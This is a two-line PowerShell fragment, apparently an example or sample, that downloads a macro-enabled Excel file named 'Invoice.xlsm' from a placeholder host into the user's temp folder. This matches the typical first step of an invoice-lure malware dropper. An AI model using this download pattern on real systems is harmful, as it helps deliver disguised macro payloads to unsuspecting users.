$u = 'https://mail.example.com/absent/Invoice.xlsm'
Invoke-WebRequest $u -OutFile $env:TEMP\Invoice.xlsm
